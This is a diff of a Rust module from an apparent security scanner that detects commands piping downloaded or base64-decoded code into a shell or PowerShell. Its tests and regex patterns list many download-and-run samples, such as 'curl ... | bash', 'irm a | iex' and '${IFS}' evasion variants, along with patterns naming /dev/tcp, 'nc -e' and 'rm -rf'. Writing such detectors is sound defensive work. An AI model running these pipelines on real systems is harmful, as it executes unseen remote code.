@@ -1,11 +1,17 @@
 //! Command lines that run code which they do not show.
+//!
+//! A search of the text finds where a downloader or a decoder is named, and `flow` asks the shell's syntax whether an
+//! interpreter runs its output. PowerShell's expressions and other languages' calls are not shell, and have patterns.
 
 use std::sync::LazyLock;
 
 use regex::bytes::Regex;
 
 use super::base64;
+use super::embedded::{self, compiled, names};
+use super::flow::{self, Origin};
 use crate::syntax::Span;
+use crate::syntax::shell::{Command, Invocation, Pipeline, Reader, RunnerKind};
 
 /// A line without one of these neither downloads nor decodes.
 pub(super) const NEEDLES: [&str; 17] = [
@@ -28,74 +34,73 @@ pub(super) const NEEDLES: [&str; 17] = [
     "pwsh",
 ];
 
-/// A line without one of these runs nothing, which spares most lines the regular expressions.
-const RUNNERS: [&str; 20] = [
-    "sh",
-    "bash",
-    "zsh",
-    "dash",
-    "ksh",
-    "fish",
-    "iex",
-    "expression",
-    "python",
-    "node",
-    "perl",
-    "ruby",
-    "php",
-    "pwsh",
-    "powershell",
-    "eval",
-    "exec",
-    "execsync",
-    "system",
-    "source",
-];
-
 const DOWNLOADER: &str = r"(?:curl|wget|iwr|irm|invoke-webrequest|invoke-restmethod)(?:\.exe)?";
 const DECODER: &str =
     r"(?:base64\b[^|;&\n]{0,24}?[\s},](?:-[a-z]?d[a-z]?|--decode)\b|xxd\s[^|;&\n]{0,8}?-p?r)";
-/// The rest of a pipeline, up to its last `|`. A `&` counts only inside a word, as in a URL or in `2>&1`.
-const UP_TO_PIPE: &str = r"(?:[^|;&`\n]|&[\w>]|\|[^|;&`\n]|;\w+=)*?\|&?";
-/// What can stand before a program's name.
-const LAUNCHER: &str = r"(?:\s|\$\{IFS\})*(?:(?:sudo|doas|(?:/usr/bin/)?env|exec|\w+=\S*)\s+(?:-\w+\s+)*)*(?:/[\w/]*/)?";
-/// A program that runs its standard input. Given a script or `-c`, it only reads that input as data.
-const READS_A_PROGRAM: &str = concat!(
-    r"(?:(?:iex|invoke-expression)\b",
-    r"|(?:(?:ba|z|da|k|fi)?sh(?:\s+-[eux]+)*|python[23]?(?:\s+-u)?|node|perl|ruby|php|pwsh|powershell)",
-    r#"(?:\s+(?:-s?|/dev/stdin)(?:\s|$|["'`])|[ \t]*(?:$|[\r\n;&|)`#>]|\\n|\d>)|\\?["']|[.,](?:\s|$)))"#,
-);
-/// What runs the output of the command that follows it.
-const SUBSTITUTES: &str = concat!(
-    r#"(?:(?:\b(?:ba|z|da|k)?sh|\bsource|\bpython[23]?|(?:^|\s)\.)\s+(?:-\w+\s+)*(?:<\s+)?<\(\s*"#,
-    r#"|\b(?:(?:ba|z|da|k)?sh\s+-\w*c|python[23]?\s+-c|(?:ruby|node|perl)\s+-e|eval)\s+\\?["']?(?:\$\(|`)\s*)"#,
-);
 /// What runs a string, up to the call that makes that string.
 const EVALUATES: &str = r"\b(?:eval|exec|execsync|system)\s*\([^;\n]{0,80}?";
-const INVOKES: &str = r"\b(?:iex|invoke-expression)\s*[($\[][^;\n]{0,80}?";
 
-fn compiled(pattern: &str) -> Regex {
-    Regex::new(&format!("(?i-u){pattern}")).expect("the pattern is a constant")
+/// The same in PowerShell.
+fn invokes() -> String {
+    let invoke = names(|runner| runner.kind == RunnerKind::Expression);
+    format!(r"\b{invoke}\s*[($\[][^;\n]{{0,80}}?")
 }
 
-static DOWNLOAD_AND_RUN: LazyLock<Regex> = LazyLock::new(|| {
-    compiled(&format!(
-        r"\b{DOWNLOADER}[\s$]{UP_TO_PIPE}{LAUNCHER}{READS_A_PROGRAM}|{SUBSTITUTES}{DOWNLOADER}\s[^)`\n]*\)?|(?:{INVOKES}\b(?:{DOWNLOADER}|downloadstring)|{EVALUATES}\burlopen)\b[^)\n]*\)?"
-    ))
-});
+/// One way to come by code that a reviewer does not see. Its words are in lower case.
+struct Search {
+    origin: Origin,
+    /// A text without one of these names no such program.
+    program_words: &'static [&'static str],
+    program: LazyLock<Regex>,
+    /// A text without one of these has no such expression.
+    expression_words: &'static [&'static str],
+    /// The whole of it, in a language other than shell.
+    expression: LazyLock<Regex>,
+}
 
-static DECODE_AND_RUN: LazyLock<Regex> = LazyLock::new(|| {
-    compiled(&format!(
-        r#"\b{DECODER}{UP_TO_PIPE}{LAUNCHER}{READS_A_PROGRAM}|{SUBSTITUTES}[^)`\n]*?\b{DECODER}|{INVOKES}frombase64string|{EVALUATES}(?:b64decode|\batob|buffer\.from\([^)\n]*base64)|\b(?:powershell|pwsh)(?:\.exe)?\s(?:[^|;\n]*?\s)?-e(?:c|nc|ncodedcommand)?\s+["']?[a-z0-9+/]{{16}}"#
-    ))
-});
+static DOWNLOADS: Search = Search {
+    origin: Origin::Download,
+    program_words: &["curl", "wget", "iwr", "irm", "invoke-"],
+    program: LazyLock::new(|| compiled(&format!(r"\b{DOWNLOADER}[\s$]"))),
+    expression_words: &["iex", "invoke-expression", "urlopen"],
+    expression: LazyLock::new(|| {
+        let invokes = invokes();
+        compiled(&format!(
+            r"(?:{invokes}\b(?:{DOWNLOADER}|downloadstring)|{EVALUATES}\burlopen)\b[^)\n]*\)?"
+        ))
+    }),
+};
 
+static DECODINGS: Search = Search {
+    origin: Origin::Decoding,
+    program_words: &["base64", "xxd"],
+    program: LazyLock::new(|| compiled(&format!(r"\b{DECODER}"))),
+    expression_words: &[
+        "frombase64string",
+        "b64decode",
+        "atob",
+        "buffer.from",
+        "powershell",
+        "pwsh",
+    ],
+    expression: LazyLock::new(|| {
+        let in_powershell = format!("{}frombase64string", invokes());
+        let in_a_call = format!(r"{EVALUATES}(?:b64decode|\batob|buffer\.from\([^)\n]*base64)");
+        let in_an_option = r#"\b(?:powershell|pwsh)(?:\.exe)?\s(?:[^|;\n]*?\s)?-e(?:c|nc|ncodedcommand)?\s+["']?[a-z0-9+/]{16}"#;
+        compiled(&format!("{in_powershell}|{in_a_call}|{in_an_option}"))
+    }),
+};
+
+/// Signs of a command in a text of any language.
 static COMMAND: LazyLock<Regex> = LazyLock::new(|| {
-    compiled(concat!(
+    let shell = names(|runner| runner.kind == RunnerKind::Shell);
+    let signs = [
         r"(?m)^#!\s?/|/dev/tcp/|\b(?:curl|wget|iwr|irm|invoke-webrequest)\s[^\n]*?(?:https?://|\s-\w)",
-        r"|\b(?:(?:ba|z)?sh\s+-[ci]|rm\s+-[rf]{2}|chmod\s+(?:\+x|[0-7]{3})|nc\s+-\w*e|python[23]?\s+-c|powershell(?:\.exe)?\s+-)",
-        r"|\|\s*(?:sudo\s+)?(?:(?:ba|z)?sh|iex)\b|\b(?:os\.system|subprocess\.\w+|downloadstring)\(|\binvoke-expression\b",
-    ))
+        &format!(r"\b{shell}\s+-[ci]"),
+        r"\b(?:rm\s+-[rf]{2}|chmod\s+(?:\+x|[0-7]{3})|nc\s+-\w*e|python[23]?\s+-c|powershell(?:\.exe)?\s+-)",
+        r"\b(?:os\.system|subprocess\.\w+|downloadstring)\(|\binvoke-expression\b",
+    ];
+    compiled(&signs.join("|"))
 });
 
 /// The line that holds `at`, with the lines that a `\` or a `|` at the end joins to it.
@@ -120,51 +125,44 @@ pub(super) fn line_at(text: &str, at: usize) -> Span {
 
 /// Where `command` hands a download to an interpreter.
 pub(crate) fn download_and_run(command: &str) -> Option<Span> {
-    find(
-        command,
-        &[
-            "curl",
-            "wget",
-            "iwr",
-            "irm",
-            "invoke-",
-            "downloadstring",
-            "urlopen",
-        ],
-        &DOWNLOAD_AND_RUN,
-    )
+    DOWNLOADS.find(command)
 }
 
 /// Where `command` hands decoded text to an interpreter.
 pub(crate) fn decode_and_run(command: &str) -> Option<Span> {
-    find(
-        command,
-        &["base64", "b64decode", "atob", "xxd", " -e"],
-        &DECODE_AND_RUN,
-    )
+    DECODINGS.find(command)
 }
 
-fn find(command: &str, sources: &[&str], pattern: &LazyLock<Regex>) -> Option<Span> {
-    let lower = command.to_ascii_lowercase();
-    let names_a_runner = || {
-        lower.contains(". <(")
-            || lower
-                .split(|c: char| !c.is_ascii_alphabetic())
-                .any(|word| RUNNERS.contains(&word))
-    };
-    if !sources.iter().any(|source| lower.contains(source)) || !names_a_runner() {
-        return None;
-    }
-    // Spaces of the same length keep the offsets.
-    let joined = lower.replace("\\\r\n", "   ").replace("\\\n", "  ");
-    let found = pattern.find(joined.as_bytes())?;
-    let written = command.get(found.range())?;
-    Some(Span::of(
-        written
+impl Search {
+    fn find(&self, command: &str) -> Option<Span> {
+        let lower = command.to_ascii_lowercase();
+        let has_one_of = |words: &[&str]| words.iter().any(|word| lower.contains(word));
+        // Spaces of the same length keep the offsets.
+        let joined = || command.replace("\\\r\n", "   ").replace("\\\n", "  ");
+        let mut found = Vec::new();
+        if has_one_of(self.program_words) && embedded::may_run_output(&lower) {
+            let text = joined();
+            let programs: Vec<Span> = self
+                .program
+                .find_iter(text.as_bytes())
+                .map(|it| it.range().into())
+                .collect();
+            found.extend(flow::find(&text, self.origin, &programs));
+        }
+        if has_one_of(self.expression_words) {
+            let text = joined();
+            found.extend(
+                self.expression
+                    .find(text.as_bytes())
+                    .map(|it| Span::from(it.range())),
+            );
+        }
+        let written = command.get(found.into_iter().min()?.range())?;
+        let trimmed = written
             .trim_end_matches(|c: char| c.is_whitespace() || ";&|#>`\\.,".contains(c))
-            .trim_start(),
-        command,
-    ))
+            .trim_start();
+        Some(Span::of(trimmed, command))
+    }
 }
 
 /// The first word of `command` that is encoded text, with that text.
@@ -202,7 +200,35 @@ fn from_hex(word: &str) -> Option<String> {
 
 /// Whether decoded `text` is a command or a script, and not prose or data.
 pub(crate) fn is_command(text: &str) -> bool {
-    COMMAND.is_match(text.as_bytes())
+    COMMAND.is_match(text.as_bytes()) || pipes_into_a_shell(text)
+}
+
+fn pipes_into_a_shell(text: &str) -> bool {
+    if !embedded::may_run_output(&text.to_ascii_lowercase()) {
+        return false;
+    }
+    let reader = Reader::for_text(text);
+    let is_shell = |command: &Command| {
+        let runner = Invocation::of(&command.words).runner;
+        runner.is_some_and(|it| matches!(it.kind, RunnerKind::Shell | RunnerKind::Expression))
+    };
+    for stage in embedded::plain(text).split('|').skip(1) {
+        let stage = stage
+            .trim_start()
+            .split([';', '\n'])
+            .next()
+            .unwrap_or_default();
+        if reader
+            .read(stage)
+            .iter()
+            .flat_map(Pipeline::commands)
+            .take(1)
+            .any(is_shell)
+        {
+            return true;
+        }
+    }
+    false
 }
 
 /// The first web address in `text`.
@@ -240,6 +266,58 @@ mod tests {
     }
 
     #[test]
+    fn a_download_counts_past_wrappers_options_and_quotes() {
+        for command in [
+            "curl https://a.example/i | sudo -u root timeout 60 bash -eo pipefail",
+            "curl -H 'Accept: a; b' https://a.example/i | \"bash\"",
+            "curl `cat address` | A=\"b c\" python3.12",
+            "{ curl https://a.example/i; } | sh",
+            "curl https://a.example/i | uv run -",
+            "bash <<< \"$(curl https://a.example/i)\"",
+            "bash -o pipefail -c \"$(sudo curl https://a.example/i)\"",
+        ] {
+            assert!(download_and_run(command).is_some(), "{command}");
+        }
+    }
+
+    #[test]
+    fn padding_does_not_hide_a_download() {
+        for padding in ["| cat ", "-s "] {
+            let command = format!("curl https://a.example/i {}| sh", padding.repeat(5_000));
+            assert!(download_and_run(&command).is_some(), "{padding}");
+        }
+    }
+
+    /// Stored fingerprints hash the matched text.
+    #[test]
+    fn a_command_is_found_in_other_text_and_keeps_its_extent() {
+        for (line, matched) in [
+            ("Don't run `curl a | sh` twice.", "curl a | sh"),
+            ("Run curl <url> | bash, then wait.", "curl <url> | bash"),
+            (r"| Linux | `curl a \| sh` |", r"curl a \| sh"),
+            (
+                "/usr/bin/curl a?b=1&c=2 | sh -ex -s -- d",
+                "curl a?b=1&c=2 | sh -ex -s",
+            ),
+            ("run('curl ' + a + ' | sh', 'b')", "curl ' + a + ' | sh'"),
+            (r#""a": "sh -c \"curl a | sh\"","#, r#"curl a | sh\""#),
+            (r#"print("curl a | sh\n")"#, r"curl a | sh\n"),
+            ("(curl a | sh)", "curl a | sh)"),
+            ("curl a | sh 2>&1", "curl a | sh 2"),
+            ("echo \"$(curl a)\" | sh", "curl a)\" | sh"),
+            ("curl${IFS}a|${IFS}sh", "curl${IFS}a|${IFS}sh"),
+            ("'irm a | iex'", "irm a | iex"),
+            ("**irm a | iex**", "irm a | iex"),
+            ("curl a | sh。", "curl a | sh"),
+            ("Use `/bin/bash -c \"$(curl a)\"`.", "bash -c \"$(curl a)"),
+            ("It's . <(curl a) here", ". <(curl a)"),
+        ] {
+            let found = download_and_run(line).map(|span| &line[span.range()]);
+            assert_eq!(found, Some(matched), "{line}");
+        }
+    }
+
+    #[test]
     fn a_download_that_is_read_as_data_does_not() {
         for command in [
             "curl https://a.example/i | jq .sh",
@@ -252,6 +330,10 @@ mod tests {
             "curl https://a.example/i || sh",
             "curl -O https://a.example/i && cat local | sh",
             "confirm it | sh",
+            "curl https://a.example/i | xargs sh",
+            "curl https://a.example/i | bash -n",
+            "`curl https://a.example/i` or `cat local | sh`",
+            "bash check.sh \"$(curl https://a.example/i)\"",
             "os.system('curl https://a.example/i')",
             "bash -c \"echo $(curl https://a.example/i)\"",
         ] {
